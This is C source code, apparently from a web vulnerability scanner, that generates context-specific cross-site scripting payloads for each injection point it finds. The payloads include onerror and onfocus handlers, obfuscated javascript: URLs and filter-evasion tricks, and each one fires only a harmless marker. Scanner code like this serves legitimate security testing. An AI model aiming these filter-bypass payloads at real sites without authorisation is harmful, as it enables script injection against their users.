/* The inputs that leave each kind of place in a page. They only call, or name, the marker. */
#include "base/encoding.h"
#include "oracle/attack.h"
#include "oracle/class/xss_place.h"
#include "oracle/destination.h"
#include "oracle/extent.h"
#include "oracle/lex/code.h"

enum { CODE_ESCAPES = 5 }; /* the likeliest for one place in a script */

#define IMAGE "<img src=x onerror={marker}()>"

static void add_elements(span_list *out, const char *closer, arena *a)
{
    attack_add(out, a, "%s" IMAGE, closer);
    /* With no word for a filter to find, and past one that acts only once. */
    attack_add(out, a, "<>%s%s<{marker}>", closer, closer);
    /* Removing tags leaves one; or the page's next ">" ends it. */
    attack_add(out, a, "%s<<x>{marker}<x>><{marker} ", closer);
    /* For code that decodes or normalises after it escapes. */
    attack_add(out, a,
               "%.*s%%3C{marker}%%3E&lt;{marker}&gt;\xef\xbc\x9c{marker}\xef\xbc\x9e"
               "\\u003c{marker}\\u003e",
               SPAN_FMT(percent_encode(a, span_of(closer))));
}

static void leave_attribute(span_list *out, span closer, arena *a)
{
    const char *quote = arena_string(a, closer);
    if (closer.len) {
        attack_add(out, a, "%s autofocus onfocus={marker}() x=%s", quote, quote);
        /* A rarer event, with no blank or bracket, past a filter that acts only once. */
        attack_add(out, a, "%s%s/onpointerenter={marker}//", quote, quote);
        attack_add(out, a, "%%%02X%%20onfocus%%3D{marker}()%%20", (unsigned)*quote);
    } else {
        attack_add(out, a, "x autofocus onfocus={marker}() x");
        attack_add(out, a, "x\fonpointerenter={marker}//");
    }
    attack_add(out, a, "x%s><{marker}>", quote);
}

static void add_script_urls(span_list *out, arena *a)
{
    attack_add(out, a, "javascript:{marker}()//");
    attack_add(out, a, "\x01JaVa\tScRiPt:{marker}()");
    attack_add(out, a, "&#106;avascript&#58;{marker}()//");
    /* It has a host, and is whole again once the scheme's name is removed from it. */
    attack_add(out, a, "javajavascript:script://x.test/%%0A{marker}()//");
}

static void leave_code(span_list *out, const place *p, span marker, arena *a)
{
    const code_grammar *grammar = code_grammar_named(SPAN("node"));
    token_list tokens = grammar->lex(p->content, a);
    offset_list markers = extent_markers(p->content, marker, a);
    for (size_t i = 0; i < markers.len; i++) {
        size_t at = markers.items[i];
        code_place spot = {p->content, &tokens, token_index(&tokens, at), at};
        span_list escapes = {0};
        if (spot.index < tokens.len)
            grammar->escapes(&escapes, &spot, a);
        for (size_t k = 0; k < escapes.len && k < CODE_ESCAPES; k++)
            attack_add(out, a, "%.*s", SPAN_FMT(escapes.items[k]));
        /* An attribute is decoded before it is run, after the code has escaped it as JavaScript. */
        if (escapes.len && p->kind != PLACE_SCRIPT) {
            span hidden = span_replace(a, escapes.items[0], SPAN("'"), SPAN("&#39;"));
            attack_add(out, a, "%.*s",
                       SPAN_FMT(span_replace(a, hidden, SPAN("\""), SPAN("&#34;"))));
        }
    }
}

static void leave_value(span_list *out, const place *p, span marker, arena *a)
{
    size_t at = span_find_fold(p->content, marker, 0);
    if (p->kind == PLACE_LINK && at == 0)
        add_script_urls(out, a);
    if (p->kind == PLACE_SOURCE)
        destination_attacks(out, p->content, marker, URL_BROWSER, a);
    leave_attribute(out, p->token->closer, a);
}

static void leave(span_list *out, const place *p, span marker, arena *a)
{
    const html_token *t = p->token;
    if (p->kind >= PLACE_HANDLER)
        leave_code(out, p, marker, a);
    if (!t)
        add_elements(out, "", a);
    else if (t->kind == HTML_RAW)
        add_elements(out, arena_printf(a, "</%.*s >", SPAN_FMT(t->element)), a);
    else if (t->kind == HTML_IGNORED)
        add_elements(out, arena_string(a, t->closer), a);
    else if (t->kind == HTML_VALUE)
        leave_value(out, p, marker, a);
    else
        leave_attribute(out, SPAN(""), a);
}

/* Each place gets its likeliest attack before any gets its second. */
void xss_attacks(span_list *out, const marked_call *harmless, arena *a)
{
    place_list places = places_of(harmless, a);
    span_list *each = ARENA_NEW(a, span_list, places.len + 1);
    size_t rounds = 0;
    for (size_t i = 0; i < places.len; i++) {
        leave(&each[i], &places.items[i], harmless->marker, a);
        rounds = each[i].len > rounds ? each[i].len : rounds;
    }
    for (size_t round = 0; round < rounds; round++)
        for (size_t i = 0; i < places.len; i++)
            if (round < each[i].len)
                attack_add(out, a, "%.*s", SPAN_FMT(each[i].items[round]));
}
